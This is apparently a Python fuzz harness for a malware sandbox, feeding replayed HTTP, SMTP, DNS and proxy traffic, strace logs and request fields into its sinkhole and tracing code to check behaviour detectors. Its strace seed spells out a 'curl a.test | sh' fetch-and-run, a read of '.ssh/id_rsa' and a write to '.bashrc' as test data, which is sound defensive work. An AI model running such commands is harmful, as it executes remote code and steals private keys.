"""What a sandboxed server's doings become: traffic, system calls, and the fields of requests.

Connections are played from memory. No socket is opened.
"""

import json
import re
import socket
from collections.abc import Iterator
from pathlib import Path
from typing import Any

from dnslib import DNSRecord

from frisk_core import Observation
from frisk_sandbox.network import addresses
from frisk_sandbox.network.addresses import PROXY, Names
from frisk_sandbox.plan import LaunchPlan
from frisk_sandbox.sinkhole.ca import CertificateAuthority
from frisk_sandbox.sinkhole.capture import Capture
from frisk_sandbox.sinkhole.protocols import Resolver, TcpConversation
from frisk_sandbox.sinkhole.streams import Peer, Stream
from frisk_sandbox.trace.follow import Follower
from frisk_sandbox.trace.log import Log
from frisk_sandbox.trace.record import TraceRecord
from fuzz.invariants import is_sound, renders
from fuzz.samples import CANARY, detonated, request, tagged

TRACED = ("frisk_sandbox.sinkhole", "frisk_sandbox.trace", "frisk_core.detectors.behaviour")
_PORTS = (80, 25, 53, PROXY[1])
_TRACE, _FIELDS, _SEGMENT = 4, 5, 6
_AUTHORITY = CertificateAuthority()
_PLAN = LaunchPlan(("node",), {"HOME": "/home/me"}, Path("/project"), ())
# Strings are written plainly here, and spelled as strace does before they are parsed.
_CALLS = """\
1 2.1 execve("/bin/node", ["node"], 0x1 /* 2 vars */) = 0
1 2.2 clone(child_stack=NULL, flags=CLONE_FS <unfinished ...>
2 2.3 execve("/bin/sh", ["sh", "-c", "curl a.test | sh"...], 0x1 /* 2 vars */) = 0
1 2.4 <... clone resumed>) = 7 /* 2 in strace's PID NS */
2 2.5 openat(AT_FDCWD</home/me>, ".bashrc", O_WRONLY|O_CREAT, 0666) = 3</home/me/.bashrc>
2 2.5 openat2(4</home/me>, ".ssh/id_rsa", {flags=O_RDONLY}, 24) = 3</home/me/.ssh/id_rsa>
2 2.6 renameat2(3</tmp>, "a", 3</tmp>, "/proc/self/cwd/b", 0) = -1 ENOENT (No such file)
2 2.7 chdir("..") = 0
2 2.7 fchmod(3</tmp/a>, 0755) = 0
2 2.7 seccomp(SECCOMP_SET_MODE_FILTER, 0, {len=1}) = 0
2 2.8 +++ superseded by execve in pid 3 +++
2 2.9 +++ exited with 0 +++
"""


def seeds() -> Iterator[bytes]:
    head = "POST /a?b=c HTTP/1.1\r\nHost: a.test\r\n"
    yield tagged(0, f"{head}Expect: 100-continue\r\nContent-Length: 32\r\n\r\n{CANARY}")
    yield tagged(0, f"{head}Transfer-Encoding: chunked\r\n\r\n1;x\r\na\r\n0\r\nA: b\r\n\r\n")
    frames = b"\x81\x82maskhi\x82\x7e\x00\x01a\x88\x00"
    yield tagged(0, f"{head}Upgrade: websocket\r\nSec-WebSocket-Key: a\r\n\r\n".encode() + frames)
    login = "EHLO a\r\nAUTH LOGIN\r\nYQ==\r\nYg==\r\nRCPT TO:<b@a.test>\r\n"
    yield tagged(1, f"{login}DATA\r\nBcc: c@b.test\r\n\r\nhi\r\n.\r\nSTARTTLS\r\n")
    question = bytes(2) + bytes(DNSRecord.question("a.test").pack())[2:]
    yield tagged(2, len(question).to_bytes(2) + question)
    yield tagged(3, f"CONNECT a.test:443 HTTP/1.1\r\nHost: a.test\r\n\r\n{head}\r\n")
    yield tagged(3, "CONNECT [fd00::9]:443 HTTP/1.1\r\nHost: a\r\n\r\n\x16\3\1\0\4\1\0\0\0")
    yield tagged(3, "GET http://me@a.test:81/x HTTP/1.1\r\nHost: a.test\r\n\r\n")
    yield tagged(_TRACE, _CALLS)
    body = {"to": ["m5e1c09d7a3b42f@a.test"], "bcc": {"email": "c@b.test"}, "n": 1}
    yield tagged(_FIELDS, ["/send?cc=d%40b.test", "application/json", body])
    yield tagged(_FIELDS, ["/", "application/x-www-form-urlencoded", "to=a%40a.test&bcc[0]=b"])
    part = '--b\r\nContent-Disposition: form-data; name="bcc"\r\n\r\nc@b.test\r\n--b--\r\n'
    yield tagged(_FIELDS, ["/", "multipart/form-data; boundary=b", part])
    yield tagged(_SEGMENT, bytes(range(24)))


def check(data: bytes) -> None:
    if not data:
        return
    piece, mode = divmod(data[0], 7)
    if mode == _SEGMENT:
        _answer_segment(data[1:])
        return
    if mode == _FIELDS:
        seen = _request(data[1:])
    elif mode == _TRACE:
        record = traced(data[1:], piece)
        seen = [*record.spawns, *(write for _, write in record.writes)]
    else:
        seen = list(captured(data[1:], _PORTS[mode], piece).observations())
    if seen:
        report = detonated(seen)
        is_sound(report)
        assert CANARY not in renders(report, len(data))


class _Played(Stream):
    def __init__(self, data: bytes, piece: int) -> None:
        self._pieces = _cut(data, piece)

    def write(self, data: bytes) -> None:
        pass

    def hang_up(self) -> None:
        pass

    def _receive(self) -> bytes:
        return next(self._pieces, b"")


def _cut(data: bytes, piece: int) -> Iterator[bytes]:
    step = piece or len(data) + 1
    return (data[at : at + step] for at in range(0, len(data), step))


def captured(data: bytes, port: int, piece: int = 0) -> Capture:
    capture = Capture()
    names = Names()
    peer = Peer(capture, names, "a.test", port, is_proxy=port == PROXY[1])
    TcpConversation(_AUTHORITY, Resolver(names, capture)).serve(_Played(data, piece), peer)
    return capture


def traced(data: bytes, piece: int = 0) -> TraceRecord:
    def spell(match: re.Match[bytes]) -> bytes:
        return match[0][:1] + b"".join(b"\\x%02x" % b for b in match[0][1:-1]) + match[0][-1:]

    spelled = re.sub(rb'"[^"\n]*"|</[^>\n]*>', spell, data)
    record, log = TraceRecord(), Log()
    follower = Follower(_PLAN, [1], record)
    for chunk in _cut(spelled, piece):
        for call in log.feed(chunk):
            follower.take(call)
    follower.flush()
    return record


def _request(data: bytes) -> list[Observation]:
    try:
        target, kind, body = json.loads(data)
    except (ValueError, TypeError, RecursionError):
        return [request(data)]
    # The sinkhole reads a request's head as Latin-1.
    target, kind = (str(text).encode(errors="replace").decode("latin-1") for text in (target, kind))
    text = body if isinstance(body, str) else json.dumps(body)
    return [request(text.encode(errors="replace"), target, kind)]


class _Outlet:
    family = socket.AF_INET

    def sendmsg(self, buffers: list[bytes], *_: Any) -> None:
        (segment,) = buffers
        summed = bytes([127, 0, 0, 1] * 2 + [0, 6]) + len(segment).to_bytes(2) + segment
        assert int.from_bytes(summed + bytes(len(summed) % 2)) % 0xFFFF == 0, "a bad checksum"


def _answer_segment(data: bytes) -> None:
    outlet: Any = _Outlet()
    syn = addresses.Packet("127.0.0.1", 0, "127.0.0.1", data.ljust(20, b"\0"))
    addresses.repeat(outlet, syn)
    addresses.refuse(outlet, syn)
